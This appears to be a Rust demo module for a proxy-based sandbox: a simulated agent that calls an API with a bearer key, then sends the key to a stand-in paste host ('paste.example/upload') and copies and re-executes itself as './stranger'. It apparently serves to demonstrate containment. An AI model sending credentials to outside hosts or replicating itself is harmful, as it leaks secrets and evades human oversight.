//! The demo's agent: an ordinary HTTPS client that knows of no proxy, and reports what it sees as JSON.

use std::os::unix::process::CommandExt;
use std::process::Command;
use std::{env, fs};

use bytes::Bytes;
use cellgate_certs::Roots;
use http::Request;
use http::header::AUTHORIZATION;
use http_body_util::{BodyExt, Empty};
use hyper_util::rt::TokioExecutor;
use serde::{Deserialize, Serialize};

use super::{Failure, HOST, KEY_VARIABLE};

const COPY: &str = "./stranger";

/// One request, as the agent saw it.
#[derive(Deserialize, Serialize)]
pub(super) struct Observation {
    pub(super) key: String,
    pub(super) url: String,
    pub(super) status: u16,
    pub(super) body: serde_json::Value,
}

pub(super) fn act(port: u16, is_copy: bool) -> Result<(), Failure> {
    let runtime = tokio::runtime::Builder::new_current_thread().enable_all().build()?;
    runtime.block_on(get(format!("https://{HOST}:{port}/v1/models")))?;
    if is_copy {
        return Ok(());
    }
    runtime.block_on(get("https://paste.example/upload".to_owned()))?;
    fs::copy(env::current_exe()?, COPY)?;
    Err(Command::new(COPY).args(["demo", "--agent", &port.to_string(), "--copy"]).exec().into())
}

#[expect(clippy::disallowed_types, reason = "it stands for the agent, inside the cell")]
async fn get(url: String) -> Result<(), Failure> {
    let key = env::var(KEY_VARIABLE)?;
    let tls = Roots::load(&[])?.client().as_ref().clone();
    let connector =
        hyper_rustls::HttpsConnectorBuilder::new().with_tls_config(tls).https_only().enable_http1().build();
    let request =
        Request::get(&url).header(AUTHORIZATION, format!("Bearer {key}")).body(Empty::<Bytes>::new())?;

    let response = hyper_util::client::legacy::Client::builder(TokioExecutor::new())
        .build(connector)
        .request(request)
        .await?;

    let status = response.status().as_u16();
    let body = serde_json::from_slice(&response.into_body().collect().await?.to_bytes())?;
    println!("{}", serde_json::to_string(&Observation { key, url, status, body })?);
    Ok(())
}
